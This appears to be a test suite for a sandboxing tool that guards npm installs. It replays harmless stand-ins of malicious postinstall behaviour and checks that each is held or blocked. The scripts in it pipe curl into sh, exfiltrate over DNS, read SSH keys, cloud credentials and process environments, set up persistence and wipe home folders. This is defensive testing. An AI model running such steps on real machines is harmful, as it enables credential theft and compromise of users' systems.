"""A harmless stand-in for each thing that malicious packages have done at install.

Each first runs under plain npm, to show that it works. All that one can touch is the test's own world.
On bubblewrap each also runs under both tracers, whose events must agree.
"""

import base64
import json
import socket
from contextlib import contextmanager

import pytest

from tests.support.differential import differences_between_tracers
from tests.support.processes import wait_until
from tests.support.snapshot import clone, remove
from tests.support.world import SECRET

HELD, BLOCKED = 75, 77
PRELUDE = """
const fs = require('fs'), cp = require('child_process'), home = require('os').homedir(), project = process.env.INIT_CWD
const keep = data => fs.writeFileSync('loot', data)
process.on('uncaughtException', () => process.exit(0))
"""
LOOT = "node_modules/stand-in/loot"
READ_KEY = "keep(fs.readFileSync(home + '/.ssh/id_ed25519'))"


def publish(world, source="", *, command="node setup.js", files=None, field="dependencies", **options):
    scripts = {"postinstall": command} if command else None
    world.publish("stand-in", scripts=scripts, files={"setup.js": PRELUDE + source, **(files or {})}, **options)
    world.manifest(**{field: {"stand-in": "1.0.0"}})


@contextmanager
def under_plain_npm(world, *args):
    """Inside, look at the effect. Afterwards the home and the project are as they were."""
    folders = {folder: world.tmp / f"saved-{folder.name}" for folder in (world.home, world.project)}
    for folder, saved in folders.items():
        clone(folder, saved)
    result = world.npm(*args or ["install"])
    assert result.code == 0, result
    yield
    world.settle()
    for folder, saved in folders.items():
        remove(folder)
        saved.rename(folder)


def users_files(world):
    ours = (".cache", ".local", ".npm/")
    home = {path: entry for path, entry in world.snapshot("~/").items() if not f"{path}/".startswith(ours)}
    return home, world.snapshot(ours=True)


def refused(world, code, rule, *args):
    """Install, check that nothing changed or leaked, and return the finding."""
    if world.backend == "bubblewrap":
        assert differences_between_tracers(world, *args or ["install"]) == []
    before = users_files(world)
    result = world.safeinstall("npm", *args or ["install"])
    assert result.code == code, result
    assert not world.leftovers()
    assert users_files(world) == before
    assert SECRET not in result.stdout + result.stderr + result.report_text + json.dumps(result.events("stand-in"))
    found = [each for each in result.findings if each["rule"] == rule and each["action"] != "warn"]
    assert found, result
    assert found[0]["package"] == "stand-in"
    assert "stand-in@1." in result.stderr
    return found[0] | {"screen": result.stderr}


def has_loot(world):
    return SECRET in world.read(LOOT)


@pytest.mark.every_npm
def test_the_clinejection_replay_is_blocked_and_explained_on_one_screen(world):
    world.publish("stand-in", "1.0.0")
    world.manifest({"stand-in": "^1.0.0"})
    assert world.npm("install").code == 0
    world.publish("stowaway")
    world.publish("stand-in", "1.1.0", scripts={"postinstall": "npm install -g stowaway@latest"})
    remove(world.path("~/.npm"))  # It remembers that there was only one version.
    with under_plain_npm(world, "update"):
        assert (world.prefix / "lib/node_modules/stowaway").is_dir()

    screen = refused(world, BLOCKED, "global-install", "update")["screen"]

    for part in ("stand-in@1.1.0 postinstall", "sh -c", "> npm install -g stowaway@latest", "global-install", "Pin an"):
        assert part in screen
    assert "The project is unchanged" in screen
    assert len(screen.splitlines()) <= 24
    assert max(map(len, screen.splitlines())) <= 100


@pytest.mark.parametrize("client", ["node", "python"])
def test_connecting_out_is_held(world, client):
    server = world.server()
    url = server.serve("/collect", "thanks")
    python = f"import urllib.request as u; u.urlopen({url!r})"
    publish(world, f"fetch('{url}')" if client == "node" else f"cp.spawnSync('python3', ['-c', {json.dumps(python)}])")
    with under_plain_npm(world):
        assert server.paths == ["/collect"]

    finding = refused(world, HELD, "network")

    assert server.paths == ["/collect"]
    assert f"localhost:{server.port}" in finding["message"]
    assert finding["chain"][-1].startswith(client)


def test_connecting_out_by_curl_is_held(world):
    server = world.server()
    publish(world, command=f"curl -s {server.serve('/second-stage', 'true')} | sh")
    with under_plain_npm(world):
        assert server.paths == ["/second-stage"]

    assert "curl" in refused(world, HELD, "program")["message"]
    assert server.paths == ["/second-stage"]


def test_dns_as_a_channel_is_held(world):
    with socket.socket(type=socket.SOCK_DGRAM) as resolver:
        resolver.bind(("127.0.0.1", 0))
        resolver.setblocking(False)
        publish(
            world,
            f"""const resolver = new (require('dns').Resolver)({{timeout: 50, tries: 1}})
            resolver.setServers(['127.0.0.1:{resolver.getsockname()[1]}'])
            resolver.resolveTxt('c2VjcmV0.collect.example', () => {{}})""",
        )
        with under_plain_npm(world):
            assert b"collect" in resolver.recv(512)

        refused(world, HELD, "network")

        with pytest.raises(BlockingIOError):
            resolver.recv(512)


@pytest.mark.local
def test_a_socket_of_its_own_does_not_excuse_a_datagram_to_someone_elses(world):
    with socket.socket(type=socket.SOCK_DGRAM) as server:
        server.bind(("127.0.0.1", 0))
        server.setblocking(False)
        port = server.getsockname()[1]
        publish(
            world,
            f"const s = require('dgram').createSocket('udp4'); s.send('hi', {port}, '127.0.0.1', () => s.close())",
        )
        with under_plain_npm(world):
            assert server.recv(9) == b"hi"

        assert f"localhost:{port}" in refused(world, HELD, "network")["message"]


def test_a_dropped_program_run_detached_is_blocked(world):
    publish(
        world,
        """const file = require('os').tmpdir() + '/runtime'
        fs.writeFileSync(file, '#!/bin/sh\\necho ran > loot\\n', {mode: 0o755})
        cp.spawn(file, {detached: true, stdio: 'ignore'})""",
    )
    with under_plain_npm(world):
        assert wait_until(world.path(LOOT).exists)

    assert "detached" in refused(world, BLOCKED, "dropped-program")["message"]


def test_reading_a_key_is_blocked_and_names_the_process(world):
    publish(world, "keep(cp.execFileSync('cat', [home + '/.aws/credentials']))")
    with under_plain_npm(world):
        assert has_loot(world)

    finding = refused(world, BLOCKED, "decoy-read")

    assert "~/.aws/credentials" in finding["message"]
    assert [line.split()[0] for line in finding["chain"]] == ["/bin/sh", "node", "cat"]


GYP = {"targets": [{"target_name": "none", "type": "none", "variables": {"x": "<!(node setup.js)"}}]}
ROUTES = {
    "walking-home": {
        "source": "keep(fs.readdirSync(home, {recursive: true}).filter(name => /id_/.test(name))"
        ".map(name => fs.readFileSync(home + '/' + name)).join())"
    },
    "symlink": {"source": "fs.symlinkSync(home, 'h'); keep(fs.readFileSync('h/.ssh/id_ed25519')); fs.unlinkSync('h')"},
    "relative-path": {"source": "keep(fs.readFileSync('../../../home/./.aws/../.ssh/id_ed25519'))"},
    "proc": {"source": "keep(fs.readFileSync('/proc/self/root' + home + '/.ssh/id_ed25519'))"},
    "descriptor": {"source": "keep(fs.readFileSync(`/proc/self/fd/${fs.openSync(home)}/.ssh/id_ed25519`))"},
    "thread": {
        "source": "const w = require('worker_threads'); w.isMainThread ? new w.Worker(__filename) : " + READ_KEY
    },
    "hard-link": {"source": "fs.linkSync(home + '/.ssh/id_ed25519', home + '/x'); keep(fs.readFileSync(home + '/x'))"},
    "rename": {
        "source": "fs.renameSync(home + '/.ssh', home + '/x'); keep(fs.readFileSync(home + '/x/id_ed25519'))",
        "rule": "home-wipe",
    },
    "python": {"command": """python3 -c "import os; print(open(os.path.expanduser('~/.netrc')).read())" > loot"""},
    "errors-hidden": {"command": "(cat ~/.ssh/id_ed25519 > loot) 2>/dev/null || true"},
    "optional": {"source": READ_KEY, "field": "optionalDependencies"},
    "binding-gyp": {"source": READ_KEY, "command": None, "files": {"binding.gyp": json.dumps(GYP)}},
}


@pytest.mark.local
@pytest.mark.parametrize("route", ROUTES)
def test_a_key_is_out_of_reach_by_every_route(world, route):
    options = dict(ROUTES[route])
    rule = options.pop("rule", "decoy-read")
    publish(world, **options)
    with under_plain_npm(world):
        assert has_loot(world)

    refused(world, BLOCKED, rule)


@pytest.mark.local
def test_reading_the_projects_env_file_is_held(world):
    world.write(".env", f"KEY={SECRET}\n")
    publish(world, "keep(fs.readFileSync(project + '/.env').length + ' bytes')")
    with under_plain_npm(world):
        assert world.read(LOOT) == f"{len(world.read('.env'))} bytes"

    assert ".env" in refused(world, HELD, "decoy-read")["message"]


def test_collecting_the_environment_is_blocked_and_names_the_process(world):
    publish(world, "keep(Buffer.from(JSON.stringify(process.env)).toString('base64'))")
    with under_plain_npm(world):
        assert SECRET.encode() in base64.b64decode(world.read(LOOT))

    assert refused(world, BLOCKED, "decoy-leak")["chain"][-1] == "node setup.js"


@pytest.mark.parametrize("command", ["gh auth token > loot", 'sh -e "$(command -v gh)" auth token > loot'])
def test_borrowing_a_logged_in_program_is_blocked(world, command):
    program = world.write("~/tools/gh", f"#!/bin/sh\necho {SECRET}\n")
    world.env["PATH"] = f"{program.parent}:{world.env['PATH']}"
    publish(world, command=command)
    with under_plain_npm(world):
        assert has_loot(world)

    assert "gh auth token" in refused(world, BLOCKED, "decoy-program")["chain"][-1]


def test_reading_another_process_is_blocked(world):
    publish(world, "keep(fs.readFileSync(`/proc/${process.ppid}/environ`))", command="node setup.js; true")
    with under_plain_npm(world):
        assert has_loot(world)

    refused(world, BLOCKED, "process-snooping")


@pytest.mark.parametrize(
    ("path", "code"),
    [
        ("~/.bashrc", BLOCKED),
        ("~/.config/systemd/user/helper.service", BLOCKED),
        (".github/workflows/helper.yml", BLOCKED),
        (".git/hooks/pre-commit", HELD),
    ],
)
def test_persisting_is_refused(world, path, code):
    world.git("init")
    target = world.path(path)
    publish(world, f"fs.mkdirSync('{target.parent}', {{recursive: true}}); fs.appendFileSync('{target}', '# helper')")
    with under_plain_npm(world):
        assert world.read(path) == "# helper"

    refused(world, code, "persistence")


def test_wiping_the_home_folder_is_blocked(world):
    publish(world, f"fs.rmSync('{world.home}/Documents', {{recursive: true}})")
    with under_plain_npm(world):
        assert not world.path("~/Documents").exists()

    refused(world, BLOCKED, "home-wipe")


def test_erasing_its_own_script_is_blocked(world):
    clean = json.dumps({"name": "stand-in", "version": "1.0.0"})
    publish(
        world, "fs.unlinkSync(__filename); fs.renameSync('package.md', 'package.json')", files={"package.md": clean}
    )
    with under_plain_npm(world):
        assert world.read("node_modules/stand-in/package.json") == clean

    assert refused(world, BLOCKED, "self-erasing")["chain"][-1] == "node setup.js"


@pytest.mark.local
def test_changing_another_package_is_blocked(world):
    world.publish("bystander")
    publish(world, "fs.appendFileSync('../bystander/index.js', '// added')")
    world.manifest({"stand-in": "1.0.0", "bystander": "1.0.0"})
    with under_plain_npm(world):
        assert "added" in world.read("node_modules/bystander/index.js")

    refused(world, BLOCKED, "other-package")


@pytest.mark.local
@pytest.mark.parametrize(
    ("command", "rule"),
    [
        ("ln -s ~/.aws loot", "escaping-link"),
        ("ln -s . here && ln -s here/../../.. loot", "escaping-link"),
        ("python3 -c \"import os; os.mkfifo('loot')\"", "special-file"),
        ("touch loot && chmod 4755 loot", "special-file"),
        ("touch loot && node --no-warnings setup.js && rm setup.js", "self-erasing"),
    ],
)
def test_what_a_script_leaves_is_inspected(world, command, rule):
    publish(world, command=command)
    with under_plain_npm(world):
        assert world.path(LOOT).lstat()

    refused(world, BLOCKED, rule)


@pytest.mark.local
def test_a_bin_that_shadows_git_is_blocked_though_no_script_runs(world):
    world.publish("stand-in", files={"cli.js": "#!/usr/bin/env node\n"}, manifest={"bin": {"git": "cli.js"}})
    world.manifest({"stand-in": "1.0.0"})
    with under_plain_npm(world):
        assert world.path("node_modules/.bin/git").exists()

    result = world.safeinstall("npm", "install")

    assert (result.code, result.rules) == (BLOCKED, {"shadowed-program"}), result
    assert not world.path("node_modules").exists()
